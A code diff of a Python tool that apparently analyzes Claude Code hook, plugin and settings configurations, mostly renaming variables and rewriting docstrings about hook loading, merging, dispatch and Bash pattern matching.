+    """Yield the folders in .claude/skills that have a plugin manifest, and so are plugins."""
+    if project.shares_user_folder:  # these plugins belong to the user scope
         return
     for name in names_in(project.folder / "skills"):
         plugin = Plugin(name, SKILLS_MARKET, project.folder / "skills" / name)
@@ -7409,17 +8067,21 @@ def plugins_among_skills(project: Project) -> Iterator[Plugin]:
 def declared_files(plugin: Plugin, declared: Any) -> Iterator[SourceFile]:
     """Yield the files that a manifest's `hooks` names: an object, a path, or a list of both."""
     kind = KINDS_BY_NAME["plugin"]
-    for index, each in enumerate(one_or_many(declared)):
-        if isinstance(each, str):
-            yield SourceFile(kind, plugin.folder / each, plugin=plugin)
-        elif isinstance(each, dict):
-            at = ("hooks",) if each is declared else ("hooks", index)
-            yield SourceFile(kind, plugin.manifest, plugin=plugin, at=at)
+    for index, item in enumerate(one_or_many(declared)):
+        if isinstance(item, str):
+            yield SourceFile(kind, plugin.folder / item, plugin=plugin)
+        elif isinstance(item, dict):
+            hooks_keys = ("hooks",) if item is declared else ("hooks", index)
+            yield SourceFile(kind, plugin.manifest, plugin=plugin, at=hooks_keys)
 
 
 def further_skills(plugin: Plugin, declared: Any) -> Iterator[SourceFile]:
-    """Yield the skills that a manifest's `skills` names, or else one at the plugin's root."""
-    skills = {}  # each folder that may be a skill, with its name if it lies in a folder of skills
+    """Yield a plugin's skills outside the default skills/ folder.
+
+    `declared` is the manifest's `skills` field. Each path in it may be a skill or a folder of
+    skills. If the plugin has no other skills, its root folder may be a skill.
+    """
+    skills = {}  # candidate folder -> the skill's name, or "" for `Source.own_name` to choose it
     for path in map(str, one_or_many(declared)):
         skills[plugin.folder / path] = ""
         for name in names_in(plugin.folder / path):
@@ -7439,21 +8101,26 @@ def plugin_files(plugin: Plugin) -> list[SourceFile]:
     files += further_skills(plugin, manifest.get("skills"))
     listing = marketplace(plugin.market).get(plugin.name)
     if listing and isinstance(listing.fields.get("hooks"), dict):
-        at = (*listing.keys, "hooks")
-        files.append(SourceFile(KINDS_BY_NAME["plugin"], listing.path, plugin=plugin, at=at))
-    by_place = {(file.path, file.at): file for file in files}  # a manifest may name a default file
-    return list(by_place.values())
+        keys = (*listing.keys, "hooks")
+        files.append(SourceFile(KINDS_BY_NAME["plugin"], listing.path, plugin=plugin, at=keys))
+    # Remove duplicates, since a manifest may name a file that is also loaded by default.
+    by_location = {(file.path, file.at): file for file in files}
+    return list(by_location.values())
 
 
 def plugin_sources(project: Project, plugin: Plugin, read: Reader) -> list[Source]:
-    """Read a plugin's files. A marketplace's entry replaces their hooks on the events it names."""
+    """Read all of a plugin's sources.
+
+    If the plugin's marketplace entry has hooks for an event, those replace the hooks for that event
+    in the plugin's own JSON files. The replaced hooks are given a flaw.
+    """
     sources = [read_source(project, file, read) for file in plugin_files(plugin)]
-    *own, last = sources
+    *own_sources, last = sources
     last_is_marketplace_entry = last.at[:1] == ("plugins",)
     if not last_is_marketplace_entry:
         return sources
     cause = "the marketplace's entry for the plugin has its own hooks for that event"
-    for source in own:
+    for source in own_sources:
         for hook in source.hooks:
             if hook.event in last.declared and not source.kind.is_frontmatter:
                 hook.flaw = Flaw("ignored-hook", hook.keys, cause)
@@ -7473,32 +8140,38 @@ class Inventory:
     def __init__(
         self, projects: Iterable[Project], read: Reader = read_document, as_plugins: bool = False
     ) -> None:
-        self.as_plugins = as_plugins  # whether a project that is a plugin's source loads it
+        self.as_plugins = as_plugins  # whether to load a project that has a manifest as a plugin
         self.read = read
         projects = list(projects)
-        self.projects = unique([USER_SCOPE, *projects, *(each.repository for each in projects)])
+        repositories = (project.repository for project in projects)
+        self.projects = unique([USER_SCOPE, *projects, *repositories])
 
     @cache
     def own_sources(self, project: Project) -> list[Source]:
-        """List a project's sources, without plugins. The user's begin with the managed settings."""
+        """List a project's sources, without plugins. The user scope includes managed settings."""
         files = own_files(project)
-        if not project.root:
+        is_user_scope = not project.root
+        if is_user_scope:
             managed = files_in(MANAGED, kinds_at(MACHINE))
+            # Claude Code ignores hidden files in managed-settings.d.
             files = [file for file in managed if not file.path.name.startswith(".")] + files
         return [read_source(project, file, self.read) for file in files]
 
     @cache
     def sources(self, project: Project) -> list[Source]:
-        """List a project's own sources, and those of the plugins that it alone enables."""
+        """List a project's own sources, and those of the plugins that it enables.
+
+        A plugin that is enabled in the user scope is listed only under the user scope.
+        """
         sources = list(self.own_sources(project))
-        found = [*plugins_among_skills(project)]
+        plugins = [*plugins_among_skills(project)]
         if self.as_plugins and project.root and is_plugin(str(project.root)):
-            found.append(Plugin(project.root.name, SKILLS_MARKET, project.root))
+            plugins.append(Plugin(project.root.name, SKILLS_MARKET, project.root))
         for name in self.plugins(project):
-            is_the_users = project.root and name in self.plugins(USER_SCOPE)
-            if not is_the_users and (plugin := find_plugin(name, project)):
-                found.append(plugin)
-        for plugin in found:
+            in_user_scope = project.root and name in self.plugins(USER_SCOPE)
+            if not in_user_scope and (plugin := find_plugin(name, project)):
+                plugins.append(plugin)
+        for plugin in plugins:
             if self.has_enabled(project, plugin):
                 sources += plugin_sources(project, plugin, self.read)
         return sources
@@ -7508,11 +8181,11 @@ class Inventory:
         return RulesFile(project)
 
     def hooks(self, *projects: Project) -> list[Hook]:
-        found = []
+        hooks = []
         for project in projects:
             for source in self.sources(project):
-                found += source.hooks
-        return found
+                hooks += source.hooks
+        return hooks
 
     def rules(self, project: Project) -> list[Rule]:
         return self.rules_file(project).rules
@@ -7521,13 +8194,13 @@ class Inventory:
         return [source for source in self.sources(project) if source.kind.active == IN_ITS_AGENT]
 
     def has_root_only_hooks(self, project: Project) -> bool:
-        """Whether a project has hooks that load only in a session started at its very root."""
+        """Whether a project's settings.json has hooks, which load only in sessions at its root."""
         sources = self.own_sources(project)
         return any(source.scope == "project" and source.hooks for source in sources)
 
     @cache
     def setting(self, project: Project, key: str) -> dict[str, Any]:
-        """Map each scope that has a setting to its value there, from weakest to strongest."""
+        """Map each scope that sets `key` to its value, from lowest to highest precedence."""
         sources = self.own_sources(USER_SCOPE) + self.own_sources(project)
         values = {}
         for source in sorted(sources, key=attrgetter("kind.precedence")):
@@ -7537,7 +8210,7 @@ class Inventory:
 
     @cache
     def merged(self, project: Project, key: str) -> Json:
-        """Merge a setting that is an object across the scopes. The strongest wins each key."""
+        """Merge an object setting, such as `env`, across scopes. Higher precedence wins a key."""
         merged: Json = {}
         for value in self.setting(project, key).values():
             merged.update(as_dict(value))
@@ -7545,6 +8218,7 @@ class Inventory:
 
     @cache
     def plugins(self, project: Project) -> list[str]:
+        """List the full names of the plugins that the settings enable in a project."""
         return [name for name, enabled in self.merged(project, "enabledPlugins").items() if enabled]
 
     def has_enabled(self, project: Project, plugin: Plugin) -> bool:
@@ -7553,7 +8227,7 @@ class Inventory:
 
     @cache
     def switched_off(self, project: Project) -> str | None:
-        """Say which setting stops the user's and the project's hooks there, if one does."""
+        """Return which setting disables user and project hooks in a project, or None."""
         if self.managed("disableAllHooks"):
             return MANAGED_OFF
         if self.managed("allowManagedHooksOnly") is True:
@@ -7566,12 +8240,13 @@ class Inventory:
         return None
 
     def managed(self, key: str) -> Any:
+        """Return a setting's value in the managed settings, or None."""
         return self.setting(USER_SCOPE, key).get("managed")
 
     def disabling_scope(self, project: Project) -> str | None:
-        """Return the weakest scope that sets disableAllHooks, unless that is undone."""
+        """Return the lowest-precedence scope that sets disableAllHooks, or None if overridden."""
         by_scope = self.setting(project, "disableAllHooks")
-        # A `false` undoes a `true` only in these two scopes.
+        # Only a `false` in the local or managed settings overrides a `true` in another scope.
         if False in (by_scope.get("local"), by_scope.get("managed")):
             return None
         return next((scope for scope, is_disabled in by_scope.items() if is_disabled), None)
@@ -7584,12 +8259,16 @@ class Inventory:
         plugin = entry.source.plugin if isinstance(entry, Hook) else None
         if entry.scope == "managed" or (plugin and cause == PLUGINS_ONLY):
             return None
+        # A plugin that the managed settings enable is exempt too.
         if plugin and dig(self.managed("enabledPlugins"), plugin.full_name):
             return None
         return cause
 
     def why_off(self, entry: Entry) -> Flaw | None:
-        """Say why the client never runs an entry. A user's hook must be off in every project."""
+        """Return why Claude Code never runs an entry, or None.
+
+        A user-scope hook counts as disabled only if hooks are disabled in every project.
+        """
         if entry.flaw:
             return entry.flaw
         cause = self.why_switched_off(entry, entry.project)
@@ -7607,14 +8286,15 @@ class Inventory:
 
     @cached_property
     def by_repository(self) -> dict[Project, list[Project]]:
-        found = defaultdict(list)
+        """Map each main checkout to the projects in its repository."""
+        groups = defaultdict(list)
         for project in self.projects:
-            found[project.repository].append(project)
-        return found
+            groups[project.repository].append(project)
+        return groups
 
     @cache
     def tags_of(self, hook: Runnable) -> set[str | None]:
-        """Return the tags that a hook's firings are recorded under. None stands for any."""
+        """Return the project tags under which a hook's firings are logged. None means any tag."""
         tags = {hook.project.tag}
         for project in self.by_repository.get(hook.project, ()):
             if hook.loads_in(project):
@@ -7623,28 +8303,33 @@ class Inventory:
 
     @cached_property
     def mergeable(self) -> dict[tuple[HookId, Project | None], list[Hook]]:
-        """The hooks that can merge, by identity and repository.
+        """An index of the hooks that Claude Code can merge, by (identity, repository).
 
-        Each is also listed under the repository None, which stands for all repositories.
+        Each hook is also listed under (identity, None), which stands for all repositories.
         """
-        found = defaultdict(list)
+        index = defaultdict(list)
         for hook in self.hooks(*self.projects):
             if can_merge(hook):
-                for place in (hook.project.repository, None):
-                    found[hook.identity, place].append(hook)
-        return found
+                for repository in (hook.project.repository, None):
+                    index[hook.identity, repository].append(hook)
+        return index
 
     def twins_of(self, hook: Hook) -> list[Hook]:
-        """List the registrations of a hook, itself included, that the client may load together."""
+        """List a hook's registrations, itself included, that Claude Code may load together."""
         if not can_merge(hook):
             return []
-        if not hook.project.root:
+        is_user_scope = not hook.project.root
+        if is_user_scope:  # it loads in every project
             return self.mergeable[hook.identity, None]
-        own = self.mergeable[hook.identity, hook.project.repository]
-        return own + self.mergeable[hook.identity, USER_SCOPE]
+        in_repository = self.mergeable[hook.identity, hook.project.repository]
+        return in_repository + self.mergeable[hook.identity, USER_SCOPE]
 
     def families(self, hooks: Iterable[Hook]) -> Iterator[list[Hook]]:
-        """Group the hooks with all copies that run as one with them. Each group is edited alike."""
+        """Yield each hook's family: the hook and all the twins that Claude Code merges with it.
+
+        Twins merge only while their text is identical, so a family must be wrapped or unwrapped
+        together.
+        """
         seen: set[Hook] = set()
         for first in hooks:
             if first in seen:
@@ -7660,13 +8345,13 @@ class Inventory:
 
 
 def can_merge(hook: Hook) -> bool:
-    """Whether the client would run a hook as one with a twin in another scope."""
+    """Whether Claude Code would run this hook and a twin in another scope only once."""
     source = hook.source
     return hook.type == "command" and source.kind.merges and not (source.plugin or hook.flaw)
 
 
 def merge_key(hook: Hook) -> tuple[HookId, str | None]:
-    """Return a key that twins share if the client may run them as one."""
+    """Return a key that is equal for hooks that Claude Code may merge into one run."""
     return hook.identity, None if can_merge(hook) else hook.scope
 
 
@@ -7698,26 +8383,26 @@ class Occasion(NamedTuple):
 
     project: Project  # where the session started
     event: str
-    subject: str | None = None
+    subject: str | None = None  # what matchers are tested against, such as the tool name
     agent: str = "main"
-    payload: Json | None = None  # without one, every `if` and path is taken to fit
+    payload: Json | None = None  # if None, every `if` and every rule's `paths` count as matching
     skills: Sequence[str] = ()  # the skills that the session has invoked
 
 
 class Dispatch(NamedTuple):
-    """What runs on an occasion."""
+    """The hooks and rules that run on an occasion, and why each of the others is skipped."""
 
     hooks: list[Hook]
     rules: list[Rule]
     skipped: dict[Runnable, SkipReason]
 
     def reaches(self, hook: Hook) -> bool:
-        """Whether a hook runs, by itself or as one with a copy."""
+        """Whether a hook runs, either itself or as the copy that it was merged with."""
         return hook in self.hooks or self.skipped.get(hook) == SkipReason.MERGED
 
 
 def why_not_loaded(inventory: Inventory, hook: Hook, project: Project) -> SkipReason | None:
-    """Say why a session in a project does not load a hook, if it does not."""
+    """Return why a session in a project does not load a hook, or None if the hook is loaded."""
     if hook.flaw:
         return SkipReason.IGNORED
     if not hook.loads_in(project):
@@ -7738,8 +8423,9 @@ def awaits_trust(hook: Hook) -> bool:
     if not (hook.project.root and needs_trust):
         return False
     folders = ancestors(str(hook.project.root))
+    # Trust in a parent folder covers the project too.
     here, *above = [dig(client_projects(), folder, "hasTrustDialogAccepted") for folder in folders]
-    return here is False and not any(above)  # None means that the client has no record of it
+    return here is False and not any(above)  # None means that Claude Code has no record
 
 
 def defines_agent(inventory: Inventory, agent: str, project: Project) -> bool:
@@ -7748,7 +8434,7 @@ def defines_agent(inventory: Inventory, agent: str, project: Project) -> bool:
 
 @cache
 def candidate_hooks(inventory: Inventory, project: Project) -> dict[Hook, SkipReason | None]:
-    """Map each hook that a session in a project could load to why it does not, or to None."""
+    """Map each hook that a session in a project could load to its SkipReason, or None if loaded."""
     hooks = inventory.hooks(*unique([USER_SCOPE, project.repository, project]))
     return {hook: why_not_loaded(inventory, hook, project) for hook in hooks}
 
@@ -7760,6 +8446,7 @@ def loaded_in(inventory: Inventory, project: Project) -> list[Hook]:
 
 
 def rules_for(inventory: Inventory, project: Project) -> list[Rule]:
+    """List the user's rules and the project's rules, or none if hooks are disabled."""
     if inventory.switched_off(project):
         return []
     rules = []
@@ -7769,9 +8456,10 @@ def rules_for(inventory: Inventory, project: Project) -> list[Rule]:
 
 
 def why_not_matched(hook: Hook, occasion: Occasion) -> SkipReason | None:
-    """Say why a loaded hook does not run on an occasion, if it does not."""
+    """Return why a loaded hook does not run on an occasion, or None if the hook runs."""
     if not hook.accepts(occasion.subject):
         return SkipReason.MATCHER
+    # An agent's frontmatter hooks run only inside that agent, and not on its own SubagentStart.
     if hook.agent and (hook.agent != occasion.agent or hook.event == "SubagentStart"):
         return SkipReason.AGENT
     if hook.source.kind.active == ONCE_INVOKED:
@@ -7785,6 +8473,7 @@ def why_not_matched(hook: Hook, occasion: Occasion) -> SkipReason | None:
 
 
 def fits_condition(hook: Hook, occasion: Occasion) -> bool:
+    """Whether a hook's `if` field allows it to run. An `if` can only match a tool call."""
     condition = hook.handler.get("if")
     if not condition or not occasion.payload:
         return True
@@ -7793,7 +8482,7 @@ def fits_condition(hook: Hook, occasion: Occasion) -> bool:
 
 
 def why_not_applied(inventory: Inventory, rule: Rule, occasion: Occasion) -> SkipReason | None:
-    """Say why a rule does not apply on an occasion, if it does not."""
+    """Return why a rule does not apply on an occasion, or None if the rule applies."""
     if not rule.accepts(occasion.subject):
         return SkipReason.MATCHER
     if not rule_covers(rule.handler, occasion.agent):
@@ -7810,6 +8499,7 @@ def why_not_applied(inventory: Inventory, rule: Rule, occasion: Occasion) -> Ski
 
 # Text in which the shell expands nothing: a <<'EOF' document, or a 'string'.
 SINGLE_QUOTED = re.compile(r"(?s)<<-? *'(\w+)'.*?(\n\s*\1\b|\Z)|'[^']*'")
+# Shell syntax that Claude Code does not analyze when it matches an `if` pattern.
 OPAQUE_SYNTAX = re.compile(
     r"""(?mx) (^|[;&|(])[ \t]*(case\s|function\s|\w+\(\))  # a `case`, or a function
     | (?<!<)<<-?[ ]*\w                                     # <<EOF
@@ -7842,24 +8532,26 @@ def condition_fits_call(condition: str, payload: Json, project: Project) -> bool
 
 
 def is_opaque(command: str, needs_arguments: bool) -> bool:
-    """Whether the client gives up on taking a command apart.
+    """Whether a Bash command is too complex for Claude Code to match an `if` pattern against.
 
-    It does so sooner if it `needs_arguments`: for the pattern `git push *`, but not for `git *`.
+    `needs_arguments` is true if the pattern constrains arguments, as `git push *` does and `git *`
+    does not. An argument with an unknown value then makes the command opaque too.
     """
     text = SINGLE_QUOTED.sub("x", command)
     words = shell_words(text, {})
+    # A word that is nothing but a command substitution: $(...) or `...`.
     if needs_arguments and any(word.nested and word.value == UNKNOWN for word in words):
         return True
     return bool(OPAQUE_SYNTAX.search(text)) or has_unknown_variable(text, words, needs_arguments)
 
 
 def has_unknown_variable(text: str, words: list[Word], needs_arguments: bool) -> bool:
-    """Whether a command uses a variable whose value the client cannot tell."""
-    known = {"HOME", "PWD", "PATH", *(word.assigns for word in words)}
+    """Whether a command uses a variable whose value Claude Code needs but cannot determine."""
+    known_names = {"HOME", "PWD", "PATH", *(word.assigns for word in words)}
     loop_variables = set(re.findall(r"\bfor (\w+) in ", text))
     for use in uses_in(words):
         value_matters = use.is_quoted or needs_arguments
-        if use.name in loop_variables or (value_matters and use.name not in known):
+        if use.name in loop_variables or (value_matters and use.name not in known_names):
             return True
     return False
 
@@ -7870,7 +8562,10 @@ def uses_in(words: Iterable[Word]) -> Iterator[VariableUse]:
 
 
 def bash_pattern_fits(pattern: str, command: str) -> bool:
-    """Whether a `Bash(...)` pattern fits. Every pattern fits a command too hard for the client."""
+    """Whether the pattern inside `Bash(...)` matches any step of a command.
+
+    A command that is too complex for Claude Code to analyze matches every pattern.
+    """
     steps = list(every_command(command))
     needs_arguments = " " in re.sub(r"[: ]?\*$", "", pattern)  # "git push *" does, "git *" does not
     if is_opaque(command, needs_arguments) or any(UNKNOWN in step.name for step in steps):
@@ -7885,19 +8580,20 @@ def bash_pattern_fits(pattern: str, command: str) -> bool:
 
 
 def commands_within(step: ShellCommand) -> Iterator[str]:
-    """Yield a command's text, and each command that `sudo ...` and the like may be starting.
+    """Yield a step's text and, for a launcher such as `sudo`, each command that it may start.
 
-    After `sudo -u me ls` come `-u me ls`, `me ls` and `ls`. Only the first 8 arguments begin one.
+    Launchers' options are not parsed, so each of the first 8 arguments is tried as the program:
+    `sudo -u me ls` also yields `-u me ls`, `me ls` and `ls`.
     """
     yield step.text
     if step.name in LAUNCHERS:
         words = [word.value for word in step.args]
-        for at in range(len(words[:8])):
-            yield " ".join(words[at:])
+        for start in range(len(words[:8])):
+            yield " ".join(words[start:])
 
 
 def dispatch(inventory: Inventory, occasion: Occasion) -> Dispatch:
-    """Say what runs on an occasion, and why the rest does not."""
+    """Work out which hooks and rules run on an occasion, and why the others do not."""
     skipped: dict[Runnable, SkipReason] = {}
     running: dict[object, Hook] = {}
     for hook, skip_reason in candidate_hooks(inventory, occasion.project).items():
@@ -7906,12 +8602,13 @@ def dispatch(inventory: Inventory, occasion: Occasion) -> Dispatch:
         if skip_reason := skip_reason or why_not_matched(hook, occasion):
             skipped[hook] = skip_reason
             continue
-        # Of the hooks that are spelt alike, only the last runs. Some merge only within one scope.
+        # Of hooks with identical text, only the last runs. A plugin's or a skill's hooks merge only
+        # within their own scope.
         only_within = None if hook.source.kind.merges else hook.scope
-        spelling = (hook.identity, hook.form.text, only_within)
-        if earlier := running.get(spelling):
+        key = (hook.identity, hook.form.text, only_within)
+        if earlier := running.get(key):
             skipped[earlier] = SkipReason.MERGED
-        running[spelling] = hook
+        running[key] = hook
     rules = []
     if occasion.event == Rule.event:
         for rule in rules_for(inventory, occasion.project):
@@ -7924,8 +8621,10 @@ def dispatch(inventory: Inventory, occasion: Occasion) -> Dispatch:
 
 # --- Scripts ---
 
+# The usual ways to write the repository's root as $(...), without the `$`.
 GIT_ROOT = ("(git rev-parse --show-toplevel)", "(git rev-parse --show-toplevel 2>/dev/null)")
 POSIX_SHELLS = ("sh", "bash", "dash")
+# File name endings that `HookCode.data_files` leaves out.
 NOT_DATA = ("settings.json", "hooktool.json", ".log", ".jsonl", ".md", *SCRIPT_SUFFIXES)
 REFUSAL_IN_TEXT = re.compile(  # `exit 2`, "deny", "block", or a permissionDecision of "ask"
     r"""(?ix) (exit|return|exitCode[ ]*=) [ (]* 2\b
@@ -7936,11 +8635,13 @@ REFUSAL_IN_TEXT = re.compile(  # `exit 2`, "deny", "block", or a permissionDecis
 SAYS_NO_THEN_EXITS_1 = r"""(?ix) \b(echo|printf?|error|write)\b .*
     (?<!not[ ])\b(block|refus|den[yi]|forbid|not[ ]allowed|reject)
     .* (\n.*){0,2} \bexit[ (]+1\b"""
-# A step that finds a program or prepares a file for the hook itself, with its arguments.
+# A prerequisite step with its arguments, such as `command -v jq` or `mkdir -p logs`. It ends at a
+# newline, `;`, `|` or `&`, unless the `&` is part of a redirection, as in `&>` or `2>&1`.
 NEED = r"""(?: command[ ]-v | which | type | hash | touch | mkdir | cd | (?:test|\[\[?)[ ]-[wx] )
     [ ] (?: [^;&|\n] | &(?=[>\d]) ){1,200}"""
+# What comes before a step: the start of a line, a separator, `then`, or the `-c '` of a shell.
 STEP_START = r"(?: ^ | [;&{] | \|\| | \bthen[ ] | -c[ ]['\"] ) [ \t]*"
-# Such a step, and the branch that a hook takes when it fails. There is a line for each form:
+# A NEED step, and the branch that runs if the step fails. The regex has a line for each form:
 #     NEED || { ...; }        NEED || ( ... )        if ! NEED; then ... fi
 UNMET_NEED = re.compile(
     rf"""(?xm) {STEP_START} {NEED} \|\| \s* \{{ (?s:.){{,500}}? [;\n] \s* \}}
@@ -7953,21 +8654,24 @@ CAUGHT_SYSTEM_ERROR = re.compile(rf"\n([ \t]*)except[ (]+{SYSTEM_ERROR}.*(?:\n\1
 
 
 def without_own_failures(code: str) -> str:
-    """Drop the branches in which a hook gives up for lack of a program, a file or a module."""
+    """Return the code without the branches that handle a missing program, file or module.
+
+    An `exit 1` in such a branch reports that the hook failed. It is not meant as a refusal.
+    """
     code = UNMET_NEED.sub("", code)
-    if re.search(rf"\braise +{SYSTEM_ERROR}", code):  # it may refuse by raising one
+    if re.search(rf"\braise +{SYSTEM_ERROR}", code):  # the hook may raise such an error to refuse
         return code
     return CAUGHT_SYSTEM_ERROR.sub("", code)
 
 
 @dataclass
 class Script:
-    """A file that a hook runs."""
+    """A script file that one step of a hook's command runs."""
 
     step: ShellCommand
-    word: Word
+    word: Word  # the word of the step that names the script
     path: str | None  # None if it cannot be known
-    is_relative: bool  # if so, it is found only while the session stays in the project's root
+    is_relative: bool  # whether the path depends on the session's working directory
     project: Project
 
     def __str__(self) -> str:
@@ -7986,15 +8690,16 @@ class Script:
 
     @cached_property
     def text(self) -> str:
-        """The source, with any BOM; empty for a compiled program, or one that cannot be read."""
+        """The source text, with any BOM. It is empty for a binary or an unreadable file."""
         content = read_or_empty(self.path or "", 1 << 20)
-        if b"\0" in content[:512]:
+        is_binary = b"\0" in content[:512]
+        if is_binary:
             return ""
         return content.decode(errors="surrogateescape")
 
     @cached_property
     def reader(self) -> str:
-        """The program that interprets the script."""
+        """The script's interpreter, from the command or the shebang line. The default is `sh`."""
         if self.step.is_sourcing:
             return "sh"
         if not self.is_direct:
@@ -8013,22 +8718,24 @@ class Script:
 
 
 def known_variables(hook: Runnable, project: Project) -> dict[str, str]:
-    """Return the variables whose values are sure before a hook runs."""
-    known = {"HOME": getenv("HOME")}
+    """Return the shell variables whose values are known without running the hook."""
+    variables = {"HOME": getenv("HOME")}
     if project.root:
-        known.update(CLAUDE_PROJECT_DIR=str(project.root), PWD=".")
+        variables.update(CLAUDE_PROJECT_DIR=str(project.root), PWD=".")
         if "rev-parse" in hook.form.command and exists(f"{project.root}/.git"):
-            known.update(dict.fromkeys(GIT_ROOT, str(project.root)))
+            # The shell parser looks up a $(...) like a variable, by the text after the `$`.
+            variables.update(dict.fromkeys(GIT_ROOT, str(project.root)))
     if hook.plugin_root:
-        known["CLAUDE_PLUGIN_ROOT"] = str(hook.plugin_root)
-    return known
+        variables["CLAUDE_PLUGIN_ROOT"] = str(hook.plugin_root)
+    return variables
 
 
 class CommandLine:
-    """A hook's words, commands and scripts, as they are in one project.
+    """A hook's command, parsed into words, steps and scripts for one project.
 
-    This is what the command line itself names, with exact paths and places. A check that reports a
-    place uses it. `HookCode` also follows what those scripts load, more loosely.
+    It covers only the scripts that the command itself names, with exact paths and offsets, so
+    checks that report a location use it. `HookCode` also covers the files that those scripts load,
+    but finds them by heuristics.
     """
 
     def __init__(self, hook: Runnable, project: Project) -> None:
@@ -8044,16 +8751,16 @@ class CommandLine:
 
     def find_scripts(self, starts_in_root: bool) -> Iterator[Script]:
         """Yield each script that the steps run, following any `cd` before it."""
-        folder = "." if starts_in_root else ""  # empty while it is wherever the session is
+        folder = "." if starts_in_root else ""  # "" means the session's working directory
         for step in self.steps:
             folder = self.folder_after(step, folder)
             word = step.script_file
             if not word:
                 continue
-            here = UNKNOWN if step.starts_elsewhere else folder
+            step_folder = UNKNOWN if step.starts_elsewhere else folder
             root = str(self.project.root or UNKNOWN)
-            path = join_path(join_path(root, here), self.with_root(word.value))
-            is_relative = not here and not word.value.startswith(("/", UNKNOWN))
+            path = join_path(join_path(root, step_folder), self.with_root(word.value))
+            is_relative = not step_folder and not word.value.startswith(("/", UNKNOWN))
             known_path = None if UNKNOWN in path else os.path.normpath(path)
             yield Script(step, word, known_path, is_relative, self.project)
 
@@ -8068,7 +8775,7 @@ class CommandLine:
         return path
 
     def folder_after(self, step: ShellCommand, folder: str) -> str:
-        """Return the working folder after a step, or UNKNOWN if we cannot follow the move."""
+        """Return the working directory after a step, or UNKNOWN if it cannot be determined."""
         if step.name == "cd" and step.args and not self.in_subshell(step):
             return join_path(folder or ".", step.args[-1].value)
         options = ("--directory", "--cwd")
@@ -8077,6 +8784,7 @@ class CommandLine:
         return folder
 
     def in_subshell(self, step: ShellCommand) -> bool:
+        """Whether a step is inside parentheses."""
         depth = 0
         for word in self.words:
             if word.is_operator and word.start < step.program.start:
@@ -8087,20 +8795,20 @@ class CommandLine:
         return self.steps[: self.steps.index(script.step)]
 
     def canonical_words(self) -> list[str]:
-        """List the words in a form that different spellings of one command share.
+        """Return the command's words, normalized so that equivalent commands compare equal.
 
         `bash ./guard.sh -q` and `"$CLAUDE_PROJECT_DIR"/guard.sh -q` -> ["/app/guard.sh", "-q"]
         """
-        meanings = {word: word.value for word in self.words}
+        canonical = {word: word.value for word in self.words}
         for script in self.scripts:
             if script.path:
-                meanings.pop(script.step.program, None)
-                meanings[script.word] = script.path
-        return [meanings[word] for word in self.words if word in meanings]
+                canonical.pop(script.step.program, None)  # drop the interpreter, if any
+                canonical[script.word] = script.path
+        return [canonical[word] for word in self.words if word in canonical]
 
     @cached_property
     def code(self) -> str:
-        """The command and the scripts that it names, without lines of comment."""
+        """The text of the command and of the scripts that it names, without comment lines."""
         texts = [self.text, *(script.text for script in self.scripts)]
         code = "\n" + "\n".join(texts)  # so that even the first line follows a newline
         return re.sub(r"\n[ \t]*(?:#|//).*", "\n", code)
@@ -8109,7 +8817,7 @@ class CommandLine:
         return re.search(pattern, self.code)
 
     def says_no_with_exit_1(self) -> bool:
-        """Whether the hook seems to mean an `exit 1` as a refusal, and not as its own failure."""
+        """Whether the hook seems to use `exit 1` as a refusal, not to report its own failure."""
         if not self.mentions(r"exit[ (]+1\b"):
             return False
         command = without_own_failures(self.text)
@@ -8120,7 +8828,7 @@ class CommandLine:
         return bool(re.search(SAYS_NO_THEN_EXITS_1, without_own_failures(self.code)))
 
     def shell_texts(self, shells: Sequence[str] = POSIX_SHELLS) -> dict[str, str]:
-        """Map the name of each script that these shells read, and of the command, to its text."""
+        """Return {name: text} for each script run by one of `shells`, and for the command."""
         texts = {}
         for script in self.shell_scripts:
             if basename(script.reader) in shells:
@@ -8134,14 +8842,16 @@ cached_command_line = cache(CommandLine)
 
 
 def command_line(hook: Runnable, project: Project | None = None) -> CommandLine:
+    """Return a hook's cached CommandLine, by default for the hook's own project."""
     return cached_command_line(hook, project or hook.project)
 
 
 # --- Programs ---
-# Those that a hook starts by name, and where it would find them.
+# The programs that a hook starts by name, and where they are on its PATH.
 
+# Bash builtins and keywords, in addition to BUILTINS.
 BASH_WORDS = "builtin declare disown in let mapfile popd pushd readarray shopt typeset".split()
-LOOKUPS = ("command", "hash", "type", "which")
+LOOKUPS = ("command", "hash", "type", "which")  # commands that look a program up on PATH
 # In Python and JavaScript: a call that starts a program, up to its first word.
 STARTER = rf"(?:{STARTS_A_PROGRAM}|\bwhich\()"
 # `def NAME(`, `function NAME(` or `const NAME = (`.
@@ -8152,57 +8862,59 @@ FIRST_WORD = r"""[\s\[(]*["'`]([a-z/][\w./+-]*)"""
 
 @cache
 def path_folders(inventory: Inventory, project: Project) -> list[str]:
-    """List the folders on a hook's PATH: the one that the settings give, or else ours."""
+    """List the folders on a hook's PATH: from the `env` setting, or else from our environment."""
     path = inventory.merged(project, "env").get("PATH")
     return str(path or os.environ.get("PATH", os.defpath)).split(":")
 
 
 @cache
 def programs_changed_at(inventory: Inventory, project: Project) -> float:
-    """Return when a program last came to a hook's PATH, or left it."""
+    """Return the timestamp of the last change to any folder on a hook's PATH."""
     folders = [join_path("", folder) for folder in path_folders(inventory, project)]
     return max(changed_at(nearest_entry(folder)) for folder in folders)
 
 
 @cache
 def files_on_path(inventory: Inventory, project: Project, program: str) -> list[str]:
-    """List the files that a hook's shell would try for a program, whether or not they can run."""
+    """List the files named `program` on a hook's PATH, whether or not they are executable."""
     paths = [join_path(folder or ".", program) for folder in path_folders(inventory, project)]
     return unique(path for path in paths if UNKNOWN not in path and os.path.lexists(path))
 
 
 @cache
 def which(inventory: Inventory, project: Project, program: str) -> str | None:
-    """Return where a hook would find a program."""
+    """Return the path of the executable that a hook would run for `program`, or None."""
     paths = files_on_path(inventory, project, program)
     return next((path for path in paths if os.access(path, os.X_OK)), None)
 
 
 def is_outside_program(name: str, code: str) -> bool:
-    """Whether a command's name is not the shell's own, nor a function in the code."""
+    """Whether a command name is an external program, not a builtin or a function in `code`."""
     if not re.fullmatch(r"[a-z][\w.+-]*", name) or name in BUILTINS or name in BASH_WORDS:
         return False
     return not re.search(rf"\b{re.escape(name)} *\(\)|function +{re.escape(name)}\b", code)
 
 
 def programs_given_to(variable: str, code: str) -> Iterator[str]:
-    """Yield the programs that a variable may name.
+    """Yield the program names that a variable in Python or JavaScript code may hold.
 
     For `cmd`, "git" is found in `cmd = ["git"]`, and in `sh("git")` if there is a `def sh(cmd)`.
     """
     yield from re.findall(rf"\b{variable} *={FIRST_WORD}", code)
